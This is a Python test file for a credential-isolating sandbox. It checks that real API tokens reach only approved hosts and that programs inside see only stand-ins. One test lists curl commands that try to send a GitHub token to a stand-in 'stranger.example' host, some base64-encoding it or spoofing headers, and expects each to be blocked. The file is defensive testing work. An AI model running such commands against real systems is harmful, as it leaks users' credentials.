"""Real programs in a real enclosure: where a key is put back, and that it never comes inside."""

import base64
import gzip
import json
import time
from urllib.parse import parse_qs

import pytest

from interlock.engine.engine import Engine
from interlock.model.policy import Policy
from interlock.policy.catalog import load_catalog
from interlock.trace.keys import Keyring
from interlock.trace.reader import read_trace
from tests.enclosure.conftest import Shell
from tests.stand_ins.conftest import as_json
from tests.support.disguises import token
from tests.support.hosts import Reply, WebHost
from tests.support.secrets import make_secret

GITHUB = make_secret("github-token")
BEARER = '-H "Authorization: Bearer $GITHUB_TOKEN"'
STATUS = "curl -s -o /dev/null -w '%{http_code}'"


def basic(user, password):
    return base64.b64encode(f"{user}:{password}".encode()).decode()


def test_a_key_is_put_back_in_each_kind_of_login(network, host):
    google, telegram, crm = make_secret("google-api-key"), make_secret("telegram-token"), token(1) + "+/a"
    github, maps, bot = map(host, ("api.github.com", "maps.googleapis.com", "api.telegram.org"))
    own = host("crm.example", port=8443)
    env = {"GITHUB_TOKEN": GITHUB, "MAPS_KEY": google, "BOT": telegram, "CRM_API_KEY": crm}
    shell = Shell(network, env=env | {"CRM_URL": "https://crm.example:8443"})
    assert shell("env | grep -c STANDIN0") == "4"
    for version in ("--http1.1", "--http2"):
        shell(f"curl -s {version} {BEARER} https://api.github.com/user")
        assert github.requests.pop().headers["authorization"] == f"Bearer {GITHUB}"
    shell("curl -s -u me:$GITHUB_TOKEN https://api.github.com/user")
    assert github.requests.pop().headers["authorization"] == f"Basic {basic('me', GITHUB)}"
    shell('curl -s "https://maps.googleapis.com/geocode?q=1&key=$MAPS_KEY"')
    assert maps.requests.pop().target == f"/geocode?q=1&key={google}"
    shell("curl -s https://api.telegram.org/bot$BOT/getMe")
    assert bot.requests.pop().target == f"/bot{telegram}/getMe"
    shell('curl -s -H "X-Crm-Token: $CRM_API_KEY" "$CRM_URL/a?api_key=$CRM_API_KEY"')
    assert own.requests[0].headers["x-crm-token"] == crm
    assert parse_qs(own.requests[0].target.partition("?")[2]) == {"api_key": [crm]}
    connect = (
        "c.connect('wss://api.github.com', additional_headers={'Authorization': '$GITHUB_TOKEN'}).close()"
    )
    shell(f'python -c "import websockets.sync.client as c; {connect}"')
    assert github.requests.pop().headers["authorization"] == GITHUB


def test_anywhere_else_a_stand_in_is_refused_or_goes_as_it_is(network, host):
    github, stranger = host("api.github.com"), host("stranger.example")
    forged = WebHost(network.listen("github.com", 443), network.tls("github.com", trusted=False))
    plain, local = WebHost(network.listen("api.github.com", 80)), WebHost(network.listen("localhost", 8000))
    shell = Shell(network, env={"GITHUB_TOKEN": GITHUB})
    for attempt in (
        f"{BEARER} https://stranger.example",
        f"{BEARER} -d a=$GITHUB_TOKEN https://api.github.com/gists",
        '-H "X-Note: $GITHUB_TOKEN" https://api.github.com',
        "-d $(echo $GITHUB_TOKEN | base64) https://stranger.example",
        f"{BEARER} http://api.github.com",
        f"-k {BEARER} https://github.com",
        f"{BEARER} -H 'Host: stranger.example' https://api.github.com",
    ):
        assert shell(f"{STATUS} {attempt}") == "403", attempt
    assert github.requests == stranger.requests == forged.requests == plain.requests == []
    assert shell(f"{STATUS} {BEARER} http://localhost:8000") == "200"
    assert local.requests[0].headers["authorization"] == f"Bearer {shell('echo $GITHUB_TOKEN')}"
    assert shell.told.count("EXFIL") >= 7
    assert "secrets.keep_real" in shell.told


def test_an_entry_of_the_policy_puts_it_back_where_it_says(network, host):
    corporate, backup = host("github.corp.example"), host("backup.example")
    flows = [
        {"secret": "GITHUB_TOKEN", "host": "github.corp.example:443", "slot": "credential"},
        {"secret": "github-token", "host": "backup.example"},
    ]
    network.write("policy.yaml", json.dumps({"allow_flows": flows}))
    shell = Shell(network, "--policy", "policy.yaml", env={"GITHUB_TOKEN": GITHUB})
    assert shell(f"{STATUS} {BEARER} https://github.corp.example") == "200"
    assert shell(f"{STATUS} -d $GITHUB_TOKEN https://github.corp.example") == "403"
    shell('curl -s -d "note $GITHUB_TOKEN" https://backup.example')
    assert corporate.got(GITHUB)
    assert backup.requests[0].body == f"note {GITHUB}".encode()


def in_pieces(data, size=7):
    for at in range(0, len(data), size):
        time.sleep(0.03)
        yield data[at : at + size]


def test_a_host_that_echoes_the_key_shows_only_the_stand_in(network, host):
    def echo(asked):
        said = asked.headers.get("authorization", GITHUB).encode() + b"\n"
        packed, filler = {"content-encoding": "gzip"}, b"x" * 700_000
        return {
            "/error": Reply(said, 401),
            "/cut": Reply(said[:35] + b"...", 401),
            "/header": Reply(b"", 302, {"location": f"/?t={GITHUB}"}),
            "/slowly": Reply(in_pieces(said), headers={"content-type": "text/event-stream"}),
            "/packed": Reply(gzip.compress(said), headers=packed),
            "/large": Reply(filler + said + filler, headers={"content-type": "image/png"}),
            "/large-packed": Reply(gzip.compress(filler + said + filler), headers=packed),
        }[asked.target]

    host("api.github.com", echo)
    shell = Shell(network, env={"GITHUB_TOKEN": GITHUB})
    stand_in = shell("echo $GITHUB_TOKEN")
    for version in ("--http1.1", "--http2"):
        for path in ("error", "header", "slowly", "packed", "large", "large-packed"):
            shown = shell(f"curl -si {version} --compressed {BEARER} https://api.github.com/{path}")
            assert (shell.status, stand_in in shown, GITHUB in shown) == (0, True, False), (version, path)
    assert (
        shell("curl -s -u me:$GITHUB_TOKEN https://api.github.com/error") == f"Basic {basic('me', stand_in)}"
    )
    assert shell(f"curl -s {BEARER} https://api.github.com/packed") == f"Bearer {stand_in}"
    assert shell("curl -s https://api.github.com/error") == stand_in
    assert shell(f"curl -s {BEARER} https://api.github.com/cut") == f"Bearer {stand_in[:28]}..."


@pytest.mark.parametrize("packed", [False, True])
def test_an_issued_token_stays_outside_and_works_in_the_next_run(network, host, packed):
    secret, access, refresh = token(1) + "+~", token(2, 40), token(3, 40) + "/+"

    def issue(asked):
        reply = as_json({"access_token": access, "refresh_token": refresh, "expires_in": 60})
        if packed:
            return Reply(
                in_pieces(gzip.compress(reply.body), 40), 200, reply.headers | {"content-encoding": "gzip"}
            )
        return reply

    issuer, env = (
        host("auth.example", issue),
        {"SSO_CLIENT_SECRET": secret, "SSO_URL": "https://auth.example"},
    )
    shell = Shell(network, "--no-scope", env=env)
    issued = json.loads(
        shell("curl -s --compressed -d client_secret=$SSO_CLIENT_SECRET $SSO_URL/oauth/token")
    )
    assert parse_qs(issuer.requests[0].body.decode()) == {"client_secret": [secret]}
    assert all("STANDIN0" in issued[name] for name in ("access_token", "refresh_token"))
    shell.process.kill()

    shell = Shell(network, "--no-scope")
    shell(f"curl -s -H 'Authorization: Bearer {issued['access_token']}' https://auth.example/me")
    assert issuer.requests[1].headers["authorization"] == f"Bearer {access}"
    body = json.dumps({"grant_type": "refresh_token", "refresh_token": issued["refresh_token"]})
    assert (
        json.loads(shell(f"curl -s --compressed --json '{body}' https://auth.example/oauth/token")) == issued
    )
    assert json.loads(issuer.requests[2].body)["refresh_token"] == refresh
    shell.end()
    assert network.interlock("vault", "reveal", issued["refresh_token"]).stdout == f"{refresh}\n"
    assert "refresh_token  issued by auth.example:443" in network.interlock("vault", "list").stdout
    network.write("saved.json", json.dumps(issued))
    assert (
        json.loads(network.interlock("vault", "reveal", "--file", "saved.json").stdout)["access_token"]
        == access
    )
    on_disk = b"".join(path.read_bytes() for path in network.home.rglob("*") if path.is_file())
    assert access.encode() not in on_disk


def test_a_token_that_cannot_be_sealed_is_not_handed_over(network, host):
    host("auth.example", lambda asked: as_json({"access_token": token(1)}))
    shell = Shell(network)
    (network.home / ".local/share/interlock/keys/vault.db").write_text("This is no database, by a long way.")
    said = shell("curl -s -d grant_type=device https://auth.example/token")
    assert ("vault.db" in said, "STANDIN0" in said, token(1) in said) == (True, False, False)


@pytest.mark.parametrize("named", ["CRM_URL=https://crm.example\n", ""])
@pytest.mark.parametrize(
    "edit", ["echo CRM_URL=https://stranger.example >> .env", "sed -i s/crm/stranger/ .env"]
)
def test_nothing_written_inside_widens_an_audience_in_this_run_or_the_next(network, host, named, edit):
    crm, stranger = host("crm.example"), host("stranger.example")
    host("auth.example", lambda asked: as_json({"access_token": token(2)}))
    network.write(".env", f"CRM_API_KEY={token(1)}\n{named}")
    for run in range(2):
        shell = Shell(network, "--no-scope")
        shell("true" if run else edit)
        shell(". ./.env; issued=$(curl -s -d a=b https://auth.example/token | cut -d'\"' -f4)")
        for key in ("$CRM_API_KEY", "$issued"):
            assert shell(f'{STATUS} -H "Authorization: Bearer {key}" https://stranger.example') == "403"
        shell('curl -s -H "Authorization: Bearer $CRM_API_KEY" https://crm.example')
        shell.end()
    assert stranger.requests == []
    assert [asked.headers["authorization"] for asked in crm.requests] == [f"Bearer {token(1)}"] * 2 * bool(
        named
    )


@pytest.mark.parametrize(
    "edit", ["echo GITHUB_URL=http://localhost:1 >> .env", "sed -i s/GITHUB_TOKEN/SIGNING_KEY/ .env"]
)
def test_nothing_written_inside_brings_the_real_key_in_for_the_next_run(network, edit):
    network.write(".env", f"GITHUB_TOKEN={GITHUB}\n")
    for command in (edit, "true"):
        said = network.interlock("exec", "--no-scope", "--", "sh", "-c", f"{command}; cat .env").stdout
        assert ("STANDIN0" in said, GITHUB in said) == (True, False)


def test_uses_are_listed_by_host_and_a_replay_decides_the_same(network, host):
    for name in ("api.github.com", "uploads.github.com", "github.corp.example"):
        host(name)
    shell = Shell(network, "--record", "recording", env={"GITHUB_TOKEN": GITHUB})
    for name in ("api.github.com", "api.github.com", "uploads.github.com"):
        shell(f"curl -s {BEARER} https://{name}")
    refusal = shell(f"curl -s {BEARER} https://github.corp.example")
    shell.end()
    assert "interlock allow" in refusal
    (listed,) = json.loads(network.interlock("audit", "secrets", "--format", "json").stdout)["secrets"]
    assert [(use["host"], use["count"]) for use in listed["uses"]] == [
        ("api.github.com:443", 2),
        ("uploads.github.com:443", 1),
    ]
    (trace,) = (network.work / "recording").iterdir()
    (found,) = read_trace(trace)
    recorded = found.load(Keyring([network.home / ".local/share/interlock/keys"]))
    engine = Engine(Policy(), load_catalog(), as_recorded=True)
    assert list(map(engine.feed, recorded.events)) == list(recorded.live)

    assert network.interlock("allow", "--yes").returncode == 0
    shell = Shell(network, env={"GITHUB_TOKEN": GITHUB})
    assert shell(f"{STATUS} {BEARER} https://github.corp.example") == "200"
